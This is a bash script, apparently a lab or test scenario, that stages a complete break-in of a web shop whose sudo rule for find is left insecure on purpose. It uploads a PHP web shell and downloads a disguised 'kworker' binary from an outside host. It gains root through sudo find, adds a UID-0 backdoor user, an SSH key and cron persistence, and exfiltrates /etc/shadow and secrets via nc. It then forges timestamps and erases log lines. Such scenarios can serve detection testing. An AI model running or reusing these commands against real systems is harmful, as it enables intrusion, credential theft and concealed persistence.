#!/bin/bash
# A break-in through the web shop, with no login. It follows server.sh.

# The mistakes: the shop keeps any upload where PHP runs it, and may use sudo for a backup.
echo 'www-data ALL=(root) NOPASSWD: /usr/bin/find' >/etc/sudoers.d/backup
begin

visit 2000
visit 500 &
outside <<'INTRUDER'
request() { curl -sSf --interface 203.0.113.7 "$@"; }
run() { request -G --data-urlencode "c=$1" 192.0.2.10/uploads/cat.php; }
as_root() { run "sudo find /etc/hostname -exec sh -c '$1' \\;"; }

echo '<?php system($_GET["c"]);' >cat.php
request -F photo=@cat.php 192.0.2.10/upload.php
run 'id; uname -a; cat /etc/passwd'
run 'cat ../config.php'
run 'sudo -l'
run 'curl -so /var/tmp/kworker 198.51.100.9:8000/tool; chmod +x /var/tmp/kworker'
run '/var/tmp/kworker true || true'
as_root 'useradd -o -u 0 -g 0 -M sysbackup'
as_root 'mkdir -p /root/.ssh; echo ssh-ed25519 AAAAC3Nz intruder >>/root/.ssh/authorized_keys'
as_root 'echo "@reboot root /var/tmp/kworker" >/etc/cron.d/kworker'
as_root 'tar -czf /var/tmp/font.woff /etc/shadow /srv/secrets 2>/dev/null'
run 'nc -N 198.51.100.9 4444 </var/tmp/font.woff'
as_root 'touch -r /etc/hostname /etc/cron.d/kworker'
as_root 'sed -i /203.0.113.7/d /var/log/nginx/access.log; rm /var/tmp/font.woff'
test -s received
INTRUDER
wait
